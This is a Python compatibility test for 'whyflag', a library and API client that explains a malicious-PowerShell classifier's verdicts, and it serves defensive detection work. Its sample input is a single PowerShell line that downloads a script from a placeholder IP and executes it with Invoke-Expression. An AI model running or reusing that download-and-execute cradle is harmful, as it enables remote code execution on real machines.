"""A user's program, written against the first release. It uses each name that the manual documents.

Never edit this to follow a change: a change that breaks it breaks users' programs.
Run as `python -m tests.released_program URL KEY`, with WHYFLAG_ADAPTERS set for tests/letters.py.
"""

import asyncio
import json
import sys
from pathlib import Path

import whyflag
from tests.letters import LetterDetector
from whyflag.client import AsyncClient, Client, ServiceError
from whyflag.model.custom import Detector
from whyflag.schema import EventFailure, EventResult, Failure, Span

SCRIPT = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"
EVENTS = [{"CommandLine": "powershell -e ZQBjAGgAbwAgAGgAaQA="}, {"EventID": 4624}]


def check_fields(result):
    assert isinstance(result, whyflag.Explanation)
    assert result.verdict == result.label == result.target == "malicious"
    assert result.scores["malicious"] == result.score > result.threshold > result.evidence.score_without_spans
    assert 0 <= result.votes.agree <= result.votes.total
    assert (result.model.name, result.method, result.warnings) == ("powershell", "consensus", [])
    assert result.model.version and result.model.digest and result.explainer_version
    assert len(result.text_sha256) == 64 and result.file_sha256 != "" and result.cached in (True, False)
    for span in result.spans:
        assert isinstance(span, Span) and SCRIPT[span.start : span.end] == span.text
        assert (span.line, span.column) == (1, span.start + 1) and span.weight > 0 <= span.agreement
    assert ("ip", "192.0.2.7", None) in [(each.kind, each.value, each.layer) for each in result.indicators]
    assert "malicious" in result._repr_html_()


def check_events(results):
    script, other = results
    (layer,) = script.layers
    assert isinstance(script, EventResult) and (script.records, script.text) == (
        [0],
        EVENTS[0]["CommandLine"],
    )
    assert (layer.kind, layer.parent, layer.start, layer.end) == ("encoded-command", None, 14, 34)
    assert layer.text == "echo hi" and isinstance(layer.spans, list)
    assert isinstance(other, EventFailure) and (other.error.code, other.records) == ("no_script", [1])


def use_the_library():
    explainer = whyflag.load("powershell", device="cpu")
    check_fields(explainer.explain(SCRIPT, top_k=5))
    check_fields(explainer.explain(SCRIPT, "consensus", 5, 0.1, "malicious"))
    for method in ("on-manifold", "gradient-norm", "gradient-x-input", "integrated-gradients"):
        (result,) = explainer.explain_batch([SCRIPT], method=method, norm_threshold="input", target="benign")
        assert (result.method, result.target) == (method, "benign")
    assert whyflag.load(model="imdb").explain(text="An awful, boring film.").verdict == "negative"
    try:
        whyflag.load("no-such-model")
    except whyflag.WhyflagError as error:
        assert error.code == "unknown_model"
    else:
        raise AssertionError("an unknown model was loaded")


def open_the_stored_bundles():
    assert issubclass(LetterDetector, Detector)
    for folder in sorted(Path(__file__).with_name("fixtures").glob("format-1/*")):
        explainer = whyflag.load(folder)
        for text, score in json.loads((folder / "expected.json").read_text()).items():
            assert abs(explainer.explain(text, "gradient-x-input").score - score) < 1e-5
        print("opened", folder.name)


def use_the_client(url, key):
    with Client(url, api_key=key, timeout=70, retries=4) as client:
        check_fields(client.explain(SCRIPT, model="powershell", top_k=5))
        check_fields(client.explain(SCRIPT.encode("utf-16")))
        good, bad = client.explain_batch([SCRIPT, "\ud800"], batch_size=1)
        check_fields(good)
        assert isinstance(bad, Failure) and bad.error.message
        check_events(client.explain_events(EVENTS))
        assert client.models().limits.max_text_characters == 8_000_000
    client = Client(url, "wrong")
    try:
        client.explain(SCRIPT)
    except ServiceError as error:
        assert isinstance(error, whyflag.WhyflagError) and (error.status, error.code) == (401, "unauthorized")
    else:
        raise AssertionError("a wrong key was accepted")
    client.close()


async def use_the_async_client(url, key):
    async with AsyncClient(url, api_key=key, timeout=70, retries=4) as client:
        check_fields(await client.explain(SCRIPT))
        check_fields((await client.explain_batch([SCRIPT]))[0])
        check_events(await client.explain_events(EVENTS))
        assert {"powershell", "imdb"} <= {model.name for model in (await client.models()).models}


if __name__ == "__main__":
    use_the_library()
    open_the_stored_bundles()
    use_the_client(*sys.argv[1:])
    asyncio.run(use_the_async_client(*sys.argv[1:]))
